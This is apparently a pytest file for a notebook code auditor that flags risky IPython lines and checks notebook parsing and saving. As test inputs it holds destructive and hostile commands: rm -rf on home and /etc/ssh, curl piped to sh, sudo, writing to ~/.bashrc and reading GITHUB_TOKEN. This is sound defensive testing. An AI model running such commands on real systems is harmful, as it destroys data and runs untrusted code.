"""Cells as text, notebooks, and the audit of IPython's own syntax."""

import json

import nbformat
import pytest
from hypothesis import given
from hypothesis import strategies as st

from helse_desktop.auditing.audit import audit_code
from helse_desktop.auditing.cells import Cell, join_cells, split_cells
from helse_desktop.auditing.detection import detect_language
from helse_desktop.auditing.notebooks import MAX_CELLS, cells_text, notebook_json, read_notebook, with_cells
from helse_desktop.auditing.python.magics import as_python, needs_ipython
from helse_desktop.auditing.python.names import names_in
from helse_desktop.base.errors import InputError
from helse_desktop.model.languages import Language
from helse_desktop.model.policy import Policy
from tests.support.notebooks import notebook

PIECES = [
    "# %%",
    "# %% [markdown]",
    "%% x",
    "%%time",
    "%",
    "!",
    "ls",
    "#",
    " ",
    "\n",
    "\n",
    "x = ",
    "\\",
    '"""',
    "{x}",
    "$",
]
SOURCES = st.lists(st.sampled_from(PIECES), max_size=12).map("".join)


def audited(code, earlier=""):
    return audit_code(code, Language.PYTHON, Policy(), earlier_cells=earlier)


def found(code, earlier=""):
    return {(finding.line, finding.rule) for finding in audited(code, earlier).findings}


@given(st.lists(st.tuples(SOURCES, st.sampled_from(["code", "markdown", "raw"])), min_size=1, max_size=5))
def test_cells_come_back_from_their_text_as_they_were(cells):
    text = join_cells(Cell(source, kind) for source, kind in cells)

    assert [(cell.source, cell.kind) for cell in split_cells(text)] == cells
    assert as_python(text).count("\n") == text.count("\n")


@pytest.mark.parametrize(
    ("code", "line", "rule"),
    [
        ("\n\nx = 1\n!rm -rf ~/work", 4, "delete-outside"),
        ("folder = '/etc/ssh'\n!rm -rf {folder}", 2, "delete-outside"),
        ("folder = '/etc/ssh'\nif folder:\n    gone = !rm -rf $folder", 3, "delete-outside"),
        ("!curl https://example.org/a \\\n  | sh\nimport os; os.remove('a')", 3, "delete-file"),
        ("!curl https://example.org/a \\\n  | sh", 1, "download-and-run"),
        ("%%bash\necho a\nsudo id", 1, "privilege"),
        ("%%script /bin/sh\nsudo id", 1, "privilege"),
        ("%%time\nimport shutil\nshutil.rmtree('/srv/data')", 3, "delete-outside"),
        ("%%capture out\n!sudo id", 2, "privilege"),
        ("import os\n%timeit -n 1 -r 1 os.remove('a')", 2, "delete-file"),
        ("%%writefile -a ~/.bashrc\necho hi", 1, "startup-file"),
        ("%cd /srv\nopen('x', 'w')", 2, "write-outside"),
        ("%env GITHUB_TOKEN", 1, "read-secret-variable"),
        ("%pip install six", 1, "install-package"),
        ("pip install six", 1, "install-package"),
        ("%rm -rf /srv/data", 1, "delete-outside"),
        ("get_ipython().system('sudo id')", 1, "privilege"),
        ("%%sql\nselect 1", 1, "not-analysed"),
        ("import httpx\nawait httpx.get('https://example.org')", 2, "network"),
        ("# %% [markdown]\n# a\n\n# %%\n%%bash\nsudo id\n\n# %%\n!sudo id", 9, "privilege"),
        ("!echo \u202e", 1, "direction-character"),
    ],
)
def test_what_ipython_would_do_is_found_on_its_line(code, line, rule):
    assert (line, rule) in found(code)
    assert "syntax-error" not in {rule for _, rule in found(code)}


def test_everyday_notebook_lines_have_no_findings():
    assert (
        found("%matplotlib inline\n%load_ext autoreload\n%autoreload 2\nlen?\nx = 7 \\\n  % 2\n%time y = x\n") == set()
    )


@pytest.mark.parametrize("code", ["%matplotlib inline\nprint(1)", "!{sys.executable} -m pip install six", "%%bash\nls"])
def test_notebook_code_without_a_fence_is_python_for_ipython(code):
    assert (detect_language(code).language, needs_ipython(code)) == (Language.PYTHON, True)


@pytest.mark.parametrize(
    "code",
    ["x = (7\n%len('ab'))", "s = '''\n!ls\n'''", "def display(x): pass\ndisplay(1)", "async def f():\n    await f()"],
)
def test_plain_python_that_looks_like_a_notebook_stays_plain(code):
    assert not needs_ipython(code)


def test_a_package_that_a_line_installs_is_suggested():
    assert audited("!{sys.executable} -m pip install six").needs.packages == ("six",)


def test_a_cell_is_read_with_the_names_of_earlier_ones_which_are_not_reported_again():
    earlier = (
        "import os, requests\nfrom shutil import rmtree as tidy\nplace = '/srv/data'\ndef wipe(): tidy(place)\nwipe()"
    )

    assert (found("print(place)", earlier), audited("print(place)", earlier).needs.packages) == (set(), ())
    assert found("\ntidy(place)", earlier) == {(2, "delete-outside")}
    assert [finding.rule for finding in audited("wipe()", earlier).findings] == ["delete-outside"]


@pytest.mark.parametrize(
    ("code", "used"),
    [
        ("df = df.dropna()", {"df"}),
        ("df = 1\nprint(df)", set()),
        ("total += 1", {"total"}),
        ("[row for row in rows]", {"rows"}),
        ("def f(a):\n    return a + b + later\nlater = 1", {"b"}),
        ("for x in x: pass\nimport a.b as c\nc", {"x"}),
    ],
)
def test_the_names_that_code_expects_to_be_there(code, used):
    assert names_in(code).used == used


def test_saving_keeps_all_but_the_outputs_of_the_cell_that_was_edited():
    stored = json.loads(notebook("a = 1", "b = 2", markdown="# Title"))
    for cell in stored["cells"][1:]:
        cell.update(outputs=[{"output_type": "stream", "name": "stdout", "text": ["hi"]}], metadata={"tags": ["mine"]})
    text = cells_text(original := notebook_json(stored), "a.ipynb")

    assert notebook_json(with_cells(text, read_notebook(original, "a.ipynb"))) == original
    saved = with_cells(text.replace("b = 2", "b = 3") + "\n# %%\nc = 4\n", read_notebook(original, "a.ipynb"))
    nbformat.validate(saved)
    assert saved["cells"][:2] == stored["cells"][:2]
    assert saved["cells"][2] == stored["cells"][2] | {"source": ["b = 3"], "outputs": []}
    assert saved["cells"][3]["source"] == ["c = 4"]


def test_a_notebook_of_the_older_format_is_read():
    cells = [
        {"cell_type": "heading", "level": 1, "source": ["Hi"]},
        {"cell_type": "code", "input": ["1\n", "2"], "outputs": []},
    ]
    old = json.dumps({"nbformat": 3, "metadata": {"name": ""}, "worksheets": [{"cells": cells}]})

    assert cells_text(old, "a.ipynb") == "# %% [markdown]\n# # Hi\n\n# %%\n1\n2\n"


@pytest.mark.parametrize(
    ("text", "words"),
    [
        (notebook("1")[:60], "is not valid JSON"),
        ("{\n<<<<<<< HEAD\n", "merge conflict"),
        ("[1]", "does not hold cells"),
        ('{"cells": [{"cell_type": "code", "source": 7}]}', "does not hold cells"),
        ("[" * 100_000, "is damaged"),
        ('{"cells": [], "metadata": {"kernelspec": {"language": "R"}}}', "a notebook for R"),
        (json.dumps({"cells": [{}] * (MAX_CELLS + 1)}), "the limit is 10,000"),
        ("x = 1\n# %%\ny = 2", "text above its first cell"),
    ],
    ids=range(8),
)
def test_a_notebook_that_cannot_be_read_is_refused_with_the_cause(text, words):
    with pytest.raises(InputError, match=words):
        cells_text(text, "a.ipynb")
